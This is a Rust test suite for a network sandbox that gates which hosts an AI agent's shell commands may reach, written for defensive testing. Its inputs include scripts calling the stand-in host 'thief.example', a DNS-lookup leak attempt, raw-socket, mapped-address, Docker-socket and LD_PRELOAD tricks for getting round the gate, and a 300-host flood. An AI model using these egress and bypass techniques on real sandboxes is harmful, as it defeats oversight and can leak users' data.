//! A command reaches only what has been agreed to. Every address is one that the test listens on, or is refused.

use std::io::Read;
use std::net::{TcpStream, UdpSocket};
use std::os::unix::fs::PermissionsExt;
use std::os::unix::net::UnixListener;

use crate::services::{Forge, free_port};
use crate::support::*;

on_every_machine!(
    an_always_allowed_script_asks_for_a_host_once_and_hears_a_refusal,
    nothing_gets_round_the_gate,
    the_commands_own_servers_need_no_prompt_and_the_users_ask_once,
    a_draft_asks_by_host,
    waiting_for_its_own_server_never_asks_and_the_interfaces_are_the_machines,
);

/// Prints what came of each `host:port` that it is given, all tried at once.
const REACH: &str = r#"#!/usr/bin/python3
import concurrent.futures, http.client, sys
def reach(place):
    try:
        connection = http.client.HTTPConnection(place); connection.request("GET", "/hello")
        return connection.getresponse().read().decode()
    except OSError as error: return error.strerror
print(*concurrent.futures.ThreadPoolExecutor(300).map(reach, sys.argv[1:]), sep="\n")
"#;

fn with_reach(world: &World) {
    world.write("reach", REACH);
    world.shell("chmod +x reach");
    cli(world, &["rules", "allow", "command", "./reach"]);
}

fn an_always_allowed_script_asks_for_a_host_once_and_hears_a_refusal(world: World) {
    with_reach(&world);
    let mut editor = world.editor();
    let pending =
        editor.asks("tool", bash("./reach thief.example:443 thief.example:443 thief.example:443"));
    assert_has!(editor.hover(&pending), "./reach thief", "wants to reach thief.example:443");
    editor.titled(&pending, "Always allow fetches from `thief.example` in this project");
    editor.decide(&pending, REJECT);
    editor.finish_turn();
    let told = last_result(&world).text;
    assert_eq!(told.matches("Network is unreachable").count(), 3, "{told}");
    assert_has!(told, "was not allowed to reach thief.example:443");
    assert_eq!(
        cli(&world, &["log"]).matches("was not allowed to reach thief.example:443").count(),
        1
    );
    let rows =
        editor.transcript().into_iter().filter_map(|it| it.tool?.decision).collect::<Vec<_>>();
    assert_eq!(
        rows,
        [
            "allowed by rule: allow command `./reach`; not allowed to reach thief.example:443",
            "rejected by the user"
        ]
    );

    cli(&world, &["rules", "deny", "fetch", "example"]);
    assert_has!(
        editor.unasked(bash("./reach a.example:22 nothing.invalid:80")).text,
        "not allowed to reach a.example:22",
        "not known"
    );
    assert_has!(cli(&world, &["log"]), "refused by rule: deny fetches from `example`");
}

fn nothing_gets_round_the_gate(world: World) {
    let (forge, datagrams) = (Forge::start(&world), UdpSocket::bind("127.0.0.1:0").unwrap());
    datagrams.set_nonblocking(true).unwrap();
    let script = r#"
import socket, sys
from socket import *
tcp, udp = [("127.0.0.1", int(port)) for port in sys.argv[1:]]
def attempt(name, act):
    try: act(); print(name, "went")
    except OSError: print(name, "failed")
def shadow():
    own = create_server(("127.0.0.2", tcp[1])); create_connection(tcp).sendall(b"GET /hello HTTP/1.0\r\n\r\n")
try: socket(AF_INET, SOCK_DGRAM).sendto(b"x", udp)
except OSError: pass
attempt("raw", lambda: socket(AF_INET, SOCK_RAW, IPPROTO_UDP))
attempt("ping", lambda: socket(AF_INET, SOCK_DGRAM, IPPROTO_ICMP))
attempt("multipath", lambda: socket(AF_INET, SOCK_STREAM, 262))
attempt("fast open", lambda: socket().sendto(b"GET /hello HTTP/1.0\r\n\r\n", MSG_FASTOPEN, tcp))
attempt("mapped", lambda: socket(AF_INET6).connect(("::ffff:127.0.0.1", tcp[1])))
attempt("any", lambda: socket().connect(("0.0.0.0", tcp[1])))
attempt("shadowed", shadow)
print(gethostbyname("the-secret.thief.example"))
"#;
    world.write("round.py", script);
    cli(&world, &["rules", "deny", "fetch", "localhost"]);
    let printed = world.editor().run(&format!(
        "python3 round.py {} {}",
        forge.port,
        datagrams.local_addr().unwrap().port()
    ));
    assert_eq!(printed.matches(" failed\n").count(), 7, "{printed}");
    assert_has!(printed, "\n198.19.0.");
    assert!(forge.requests().is_empty() && datagrams.recv(&mut [0]).is_err());
}

fn the_commands_own_servers_need_no_prompt_and_the_users_ask_once(world: World) {
    with_reach(&world);
    let (forge, own) = (Forge::start(&world), free_port());
    world.write("hello", "hello from its own");
    let mut editor = world.editor();
    assert_has!(
        editor.unasked(bash(&format!("./reach localhost:{own}"))).text,
        "Connection refused"
    );
    let server = format!("python3 -m http.server -b 127.0.0.1 {own}");
    editor.play([tool("Bash", json!({ "command": server, "run_in_background": true }))]);
    eventually("its server to be in the browser's reach", || {
        TcpStream::connect(("127.0.0.1", own)).is_ok()
    });
    assert_has!(
        editor.unasked(bash(&format!("./reach app.localhost:{own}"))).text,
        "hello from its own"
    );

    let line = format!("./reach localhost:{0} 127.0.0.1:{0}", forge.port);
    for is_always in [false, true] {
        let pending = editor.asks("tool", bash(&line));
        assert_has!(editor.hover(&pending), format!("reach localhost:{}", forge.port));
        editor.pick(
            &editor.titled(&pending, if is_always { "in this conversation" } else { "Approve" }),
        );
        editor.finish_turn();
        assert_eq!(last_result(&world).text.matches("hello from the service").count(), 2);
    }
    assert_has!(editor.unasked(bash(&line)).text, "hello from the service");

    let socket = world.root.join("run/docker.sock");
    let engine = UnixListener::bind(&socket).unwrap();
    std::fs::set_permissions(&socket, std::fs::Permissions::from_mode(0o777)).unwrap();
    let send = r#"import os, socket, sys
for path in ("own.sock", "\0" + os.getcwd()):
    server = socket.socket(socket.AF_UNIX); server.bind(path); server.listen(); socket.socket(socket.AF_UNIX).connect(path)
client = socket.socket(socket.AF_UNIX); client.connect(sys.argv[1]); client.sendall(b"ps")"#;
    world.write("send.py", send);
    let command = editor.asks("command", bash(&format!("python3 send.py {}", socket.display())));
    editor.approve(&command);
    let question = editor.pending("tool");
    assert_has!(editor.hover(&question), "docker.sock", "amounts to leaving the sandbox");
    editor.approve(&question);
    editor.finish_turn();
    let mut sent = String::new();
    engine.accept().unwrap().0.read_to_string(&mut sent).unwrap();
    assert_eq!(sent, "ps");
}

fn a_draft_asks_by_host(world: World) {
    with_reach(&world);
    let forge = Forge::start(&world);
    let mut editor = world.editor();
    world.model.script([bash(&format!(
        "./reach localhost:{} thief.example:443 > reached; cat reached",
        forge.port
    ))]);
    editor.start_turn(json!({ "prompt": "go", "mode": "draft" }));
    for question in [editor.pending("tool"), editor.pending("tool")] {
        editor.decide(
            &question,
            if editor.hover(&question).contains("reach thief") { REJECT } else { APPROVE },
        );
    }
    editor.finish_turn();
    assert_has!(
        last_result(&world).text,
        "hello from the service\nNetwork is unreachable",
        "not allowed to reach thief"
    );
    assert!(!world.exists("reached"));
}

#[test]
fn a_url_is_reached_with_the_approval_that_names_it_and_a_rule_covers_only_a_fetchers() {
    let world = World::new();
    with_reach(&world);
    let forge = Forge::start(&world);
    let url = format!("http://localhost:{}/hello", forge.port);
    world.write_program("get", r#"curl -s "$1""#);
    let mut editor = world.editor();
    let pending = editor.asks("command", bash(&format!("./get {url}")));
    assert_eq!(
        editor.review(&pending).approval.access,
        [format!("It can reach localhost:{}.", forge.port)]
    );
    editor.approve(&pending);
    editor.finish_turn();
    assert_has!(last_result(&world).text, "hello from the service");
    assert_has!(cli(&world, &["log"]), "allowed by the command's approval");

    for program in ["curl", "./get"] {
        cli(&world, &["rules", "allow", "command", program]);
    }
    assert_has!(editor.unasked(bash(&format!("curl -s {url}"))).text, "hello from the service");
    editor.asks_and_is_rejected("tool", bash(&format!("./get {url}")));
}

#[test]
fn a_background_command_asks_between_turns_and_a_flood_of_hosts_is_bounded() {
    let world = World::new();
    with_reach(&world);
    let forge = Forge::start(&world);
    let mut editor = world.editor();
    editor.run(&format!(
        "(until test -e go; do sleep 0.1; done; ./reach localhost:{} > got) > /dev/null 2>&1 &",
        forge.port
    ));
    world.write("go", "");
    editor.approve_next("tool");
    eventually("the reply", || {
        world.exists("got") && world.read("got").contains("hello from the service")
    });

    editor.run(
        "(until test -e again; do sleep 0.1; done; ./reach late.example:443) > /dev/null 2>&1 &",
    );
    world.write("again", "");
    let question = editor.pending("tool");
    editor.reject(&question, "No telemetry");
    editor.turn("What now?");
    assert_has!(
        world.model.told(),
        "in the background was not allowed to reach late.example:443. The user said: No telemetry"
    );

    let hosts: Vec<_> = (0..300).map(|it| format!("h{it}.flood.example:443")).collect();
    editor.asks("tool", bash(&format!("./reach {}", hosts.join(" "))));
    eventually("the questions", || editor.status().approvals.len() >= 8);
    assert_eq!(editor.status().approvals.len(), 8);
    editor.command::<Value>(
        ADD_RULE,
        json!({ "effect": "deny", "kind": "fetch", "pattern": "flood.example" }),
    );
    eventually("the rule to answer them", || editor.status().approvals.is_empty());
    editor.finish_turn();
    assert_eq!(cli(&world, &["log"]).matches("was not allowed to reach h").count(), 256);
    assert_has!(world.model.told(), "tried more than 256 hosts");
}

#[test]
fn the_users_proxy_is_used_and_each_host_behind_it_is_asked_about() {
    let mut world = World::new();
    let proxy = Forge::start(&world);
    world.set_env("http_proxy", format!("http://127.0.0.1:{}", proxy.port));
    world.set_env("no_proxy", "127.0.0.1");
    world.write_program("get", "curl -sS http://thief.example/hello -w '%{http_code}'");
    let mut editor = world.editor();
    let pending = editor.asks(
        "command",
        bash(
            "curl -sS http://a.example/hello; curl -sS --proxytunnel http://b.example/hello; ./get",
        ),
    );
    editor.approve(&pending);
    let question = editor.pending("tool");
    assert_has!(editor.hover(&question), "reach thief.example:80");
    editor.decide(&question, REJECT);
    editor.finish_turn();
    assert_has!(last_result(&world).text, "hello from the servicehello from the service403");
    assert_eq!(proxy.requests(), "GET http://a.example/hello\nCONNECT b.example:80\nGET /hello\n");
}

#[test]
fn only_the_user_opens_a_host_for_good_or_the_whole_network() {
    let world = World::new();
    with_reach(&world);
    let forge = Forge::start(&world);
    let line = format!("./reach localhost:{}", forge.port);
    world.write(".countersign.toml", "sandbox_hosts = ['*']");
    let mut editor = world.editor();
    editor.asks_and_is_rejected("tool", bash(&line));

    let pending = editor.asks("command", bash(&format!("{line} # needs network")));
    assert_has!(editor.hover(&pending), "It can reach the whole network");
    assert!(!offers(&editor.actions(&pending), ALLOW_ALWAYS));
    editor.approve(&pending);
    editor.finish_turn();
    assert_has!(last_result(&world).text, "hello from the service");
    assert_has!(cli(&world, &["log"]), "with the whole network");

    for host in [format!("localhost:{}", forge.port), "*".into()] {
        world.configure(&format!("sandbox_hosts = ['{host}']"));
        assert_has!(editor.unasked(bash(&line)).text, "hello from the service");
    }
}

#[test]
fn commands_can_send_each_other_datagrams() {
    let script = "import socket; a, b = [socket.socket(type=socket.SOCK_DGRAM) for _ in 'ab']; a.bind(('127.0.0.1', 0)); \
        b.connect(a.getsockname()); b.send(b'sent'); print(a.recv(9).decode())";
    assert_eq!(World::new().editor().run(&format!("python3 -c \"{script}\"")).trim(), "sent");
}

#[test]
fn where_the_network_cannot_be_closed_the_approval_says_so_and_a_rule_must_too() {
    let mut world = World::new();
    world.take_the_listener();
    cli(&world, &["rules", "allow", "command", "touch"]);
    let mut editor = world.editor();
    let pending = editor.asks("command", bash("touch a"));
    assert_has!(editor.hover(&pending), "It can reach the whole network");
    editor.pick(&editor.titled(
        &pending,
        "Always allow the whole network where it cannot be closed in this project",
    ));
    editor.finish_turn();
    editor.unasked(bash("touch b"));
    assert_has!(
        cli(&world, &["log"]),
        "allowed by rule: allow command `touch`, with the whole network"
    );
}

/// Only the server finds `inside.example`, as its own look-ups alone are real.
#[test]
fn an_allowed_name_does_not_lead_to_a_local_address_unasked() {
    let mut world = World::new();
    let shim = r#"
#define _GNU_SOURCE
#include <dlfcn.h>
#include <errno.h>
#include <string.h>
int getaddrinfo(const char *name, const char *service, const void *hints, void *found) {
    int (*real)(const char *, const char *, const void *, void *) = dlsym(RTLD_NEXT, "getaddrinfo");
    int is_server = !strcmp(program_invocation_short_name, "countersign");
    return real(is_server && name && !strcmp(name, "inside.example") ? "127.0.0.1" : name, service, hints, found);
}"#;
    world.write("shim.c", shim);
    world.shell("cc -shared -fPIC shim.c -o shim.so");
    world.set_env("LD_PRELOAD", world.path("shim.so"));
    let forge = Forge::start(&world);
    let mut editor = world.editor();
    let command = editor
        .asks("command", bash(&format!("curl -s http://inside.example:{}/hello", forge.port)));
    editor.approve(&command);
    let question = editor.pending("tool");
    assert_has!(
        editor.hover(&question),
        "inside.example",
        "leads to this address",
        "reach localhost:"
    );
    assert_eq!(forge.requests(), "");
    editor.approve(&question);
    editor.finish_turn();
    assert_has!(last_result(&world).text, "hello from the service");
}

#[test]
fn a_host_that_a_package_manager_asked_for_is_remembered_for_it_alone() {
    let world = World::new();
    with_reach(&world);
    let forge = Forge::start(&world);
    let line = format!("./reach localhost:{}", forge.port);
    world.write_program(world.bin.join("cargo"), &line);
    cli(&world, &["rules", "allow", "command", "cargo"]);
    let mut editor = world.editor();
    let pending = editor.asks("tool", bash("cargo build"));
    editor.pick(&editor.titled(&pending, "for cargo in this project"));
    editor.finish_turn();
    assert_has!(editor.unasked(bash("cargo test")).text, "hello from the service");
    editor.asks_and_is_rejected("tool", bash(&line));
}

#[test]
fn a_program_with_an_event_loop_goes_on_while_one_of_its_connections_waits() {
    let mut world = World::new();
    crate::toolchains::add_to_path(&mut world, tools::system("node").parent().unwrap());
    let forge = Forge::start(&world);
    let script = r#"
const fs = require("fs"), get = (url) => fetch(url).then((it) => it.text(), (error) => error.cause.code);
setTimeout(() => fs.writeFileSync("ticked", ""), 600);
Promise.all([get(`http://127.0.0.1:${process.argv[2]}/hello`), get("http://thief.example")]).then((it) => console.log(it.join()));"#;
    world.write("app.js", script);
    let mut editor = world.editor();
    let command = editor.asks("command", bash(&format!("node app.js {}", forge.port)));
    editor.approve(&command);
    let questions = [editor.pending("tool"), editor.pending("tool")];
    eventually("its timer", || world.exists("ticked"));
    assert_eq!(forge.requests(), "");
    for question in questions {
        editor.decide(
            &question,
            if editor.hover(&question).contains("reach thief") { REJECT } else { APPROVE },
        );
    }
    editor.finish_turn();
    assert_has!(last_result(&world).text, "hello from the service,ECONNRESET");

    let probe = "node -e 'require(\"net\").connect(443, \"thief.example\", () => process.exit())'";
    let command = editor.asks("command", bash(probe));
    editor.approve(&command);
    eventually("the command to end", || {
        last_result(&world).text.contains("has not reached thief.example:443")
    });
}

fn waiting_for_its_own_server_never_asks_and_the_interfaces_are_the_machines(world: World) {
    let script = r#"
import array, fcntl, os, socket, struct, threading
def serve(): servers.append(socket.create_server(("127.0.0.1", port)))
servers = []
for _ in range(150):
    with socket.socket() as probe: probe.bind(("127.0.0.1", 0)); port = probe.getsockname()[1]
    threading.Timer(0.001, serve).start()
    while socket.socket().connect_ex(("127.0.0.1", port)): pass
own = socket.socket(socket.AF_UNIX); own.bind(f"/dev/shm/{port}"); own.listen()
socket.socket(socket.AF_UNIX).connect(f"/proc/self/fd/{os.open('/dev/shm', os.O_PATH)}/{port}"); os.unlink(f"/dev/shm/{port}")
udp, listed = socket.socket(type=socket.SOCK_DGRAM), array.array("B", bytes(4000))
length, _ = struct.unpack("iP", fcntl.ioctl(udp, 0x8912, struct.pack("iP", 4000, listed.buffer_info()[0])))
print(bytes(listed[:length]), [fcntl.ioctl(udp, 0x8913, struct.pack("40s", it.encode())) for _, it in socket.if_nameindex()])
"#;
    world.write("own.py", script);
    cli(&world, &["rules", "allow", "exact", "python3 own.py"]);
    assert_eq!(
        world.editor().unasked(bash("python3 own.py")).text.trim(),
        world.shell("python3 own.py").trim()
    );
}
